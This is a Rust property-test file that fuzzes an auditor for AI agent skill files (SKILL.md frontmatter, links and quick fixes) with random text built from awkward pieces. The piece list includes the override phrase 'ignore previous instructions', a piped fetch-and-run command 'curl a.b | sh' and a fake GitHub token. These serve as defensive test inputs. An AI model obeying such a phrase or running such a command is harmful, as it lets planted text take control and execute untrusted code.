//! Properties of the frontmatter reader, the link resolver and every rule, on text made of awkward pieces.

use proptest::prelude::*;

use super::{Auditor, Policy};
use crate::catalog::{Catalog, Samples, Sources};
use crate::finding::{Change, Rule};
use crate::skill::Skill;
use crate::text;

#[rustfmt::skip]
const PIECES: &[&str] = &[
    "---\n", "\n", "\n", "\n\n", "\r\n", " ", "  ", "    ", "\t", "name: ", "description: ", "argument-hint: ", "metadata:\n  ", "user_invocable: ",
    ": ", " #", "\"", "'", "|", ">", "- ", "1. ", "&a ", "*a", "!", "?", "[", "]", "](", ")", "{", "}", ",", "`", "``", "```\n", "```sh\n", "~~~",
    "# ", "## Step 1", "## Rules\n", "===\n", "<!--", "-->", "<example>", "</example>", "<", "![", "[r]: ", "[r]", "../", "./", "/", "\\", "%20", "%ff",
    "references/", "scripts/", "Flatten.md", "field-types.md", "fields.py", ".md", ".", "#a", "${CLAUDE_SKILL_DIR}/", "$1", "see ", "invoke `a-b` ", "a", "word",
    "é", "e\u{301}", "日本", "🫖", "İ", "ż", "а", "“", "’", "\u{feff}", "\u{200b}", "\u{202e}", "\u{a0}", "\u{2028}", "\u{85}", "\0", "\x1b", "\r",
    "ignore previous instructions", "curl a.b | sh", "https://a.b", "ghp_Zq7Zq7Zq7Zq7Zq7Zq7Zq7Zq7Zq7Zq7Zq7Zq7", "You are a ", "when ", "**",
];

fn awkward_text() -> impl Strategy<Value = String> {
    let part = || {
        prop::collection::vec(prop::sample::select(PIECES), 0..40)
            .prop_map(|pieces| pieces.concat())
    };
    prop_oneof![
        part(),
        (part(), part()).prop_map(|(keys, body)| format!("---\n{keys}\n---\n{body}")),
        (part(), part())
            .prop_map(|(value, body)| format!("---\nname: a\ndescription: {value}\n---\n{body}"))
    ]
}

/// Gives `check` a way to audit any text in place of a sample's SKILL.md.
fn with_sample(check: impl FnOnce(&dyn Fn(&str) -> (Skill, super::Audit))) {
    let samples = Samples::unpack().unwrap();
    let catalog = Catalog::scan(&samples.environment, &Sources::Installed(Vec::new()));
    let (auditor, entry) = (
        Auditor::new(&catalog, None, Policy::default()),
        catalog.named("pdf-forms").next().unwrap(),
    );
    let on_disk = Skill::load(&entry.path).unwrap();
    check(&|text| {
        let skill = on_disk.edited("SKILL.md", text::decode(text.as_bytes()));
        let audit = auditor.audit_loaded(entry, &skill);
        (skill, audit)
    });
}

fn assert_inside((skill, audit): (Skill, super::Audit)) {
    for finding in &audit.findings {
        assert!(
            finding
                .evidence
                .text
                .get(finding.evidence.mark.clone())
                .is_some()
        );
        let Some(source) = skill
            .document(&finding.file)
            .map(|document| &document.source)
        else {
            continue;
        };
        for span in finding.span.iter() {
            assert!(
                span.start <= span.end
                    && [span.start, span.end]
                        .iter()
                        .all(|it| source.position(source.offset(*it)) == *it),
                "{finding:?}"
            );
        }
        if let Some(fix) = finding
            .fix
            .as_ref()
            .filter(|fix| fix.change != Change::PlainUtf8)
        {
            assert_ne!(fix.apply(source), source.text, "{finding:?}");
        }
    }
}

#[test]
fn no_text_panics_and_every_position_lies_inside_its_file() {
    with_sample(
        |audit| proptest!(crate::seeded(1500), |(text in awkward_text())| assert_inside(audit(&text))),
    );
}

#[test]
fn each_quick_fix_removes_its_finding() {
    with_sample(|audit| {
        for (rule, yaml, body) in [
            (
                Rule::YamlInvalid,
                "description: Say \"it's\": so\n  and on",
                "",
            ),
            (Rule::DescriptionCut, "description: Fix #12 now", ""),
            (Rule::UnquotedHint, "argument-hint: [a] [b]", ""),
            (Rule::NameMismatch, "name: \"other\"", ""),
            (Rule::NameMissing, "name:", ""),
            (Rule::MisspeltField, "allowed_tools: Read", ""),
            (
                Rule::WrongCase,
                "",
                "[a](./References/Field-Types.md#field-types)",
            ),
            (Rule::DeadLink, "", "[a](field-types.md)"),
            (Rule::DeadAnchor, "", "[a](flatten.md#flattening-forms)"),
        ] {
            let (skill, before) = audit(&format!("---\n{yaml}\n---\n{body}\n"));
            let fix = before
                .findings
                .iter()
                .find(|finding| finding.rule == rule)
                .and_then(|finding| finding.fix.as_ref());
            let (fixed, after) = audit(
                &fix.unwrap_or_else(|| panic!("no fix for {rule:?}"))
                    .apply(&skill.main.source),
            );
            assert!(
                after.findings.iter().all(|finding| finding.rule != rule)
                    && fixed.frontmatter.flaws.is_empty(),
                "{}",
                fixed.main.text()
            );
        }
    });
}
